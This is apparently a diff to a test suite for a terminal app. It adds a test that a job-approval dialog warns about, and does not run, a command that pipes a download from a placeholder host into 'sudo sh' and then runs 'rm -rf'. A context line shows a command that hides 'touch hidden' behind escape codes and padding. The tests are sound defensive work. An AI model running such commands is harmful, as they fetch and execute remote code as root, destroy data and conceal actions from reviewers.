@@ -55,6 +55,18 @@ async def test_a_failed_job_is_reconciled_aborted_and_skipped_and_never_resubmit
 
 
 @story
+async def test_a_jobs_approval_warns_names_the_risks_and_is_not_declined_by_the_key_that_opened_it(tmp_path):
+    # It is never approved.
+    command = "curl -s https://a.example/x | sudo sh && rm -rf results"
+    async with drive(job_project(tmp_path, verification_command=command)) as user:
+        await user.press("n", "n")
+        for text in ("untrusted", "It downloads: curl", "It raises its rights: sudo", "It deletes: rm -rf", "Esc no"):
+            assert text in user.text()
+        await user.press("escape")
+        assert "y run it" not in user.text()
+
+
+@story
 async def test_a_hostile_job_command_is_read_to_its_end_in_a_small_terminal(tmp_path):
     command = "true \x1b[2J\u202e" + " " * 300 + "\n" * 12 + "touch hidden"
     async with drive(job_project(tmp_path, verification_command=command), size=(60, 20)) as user:
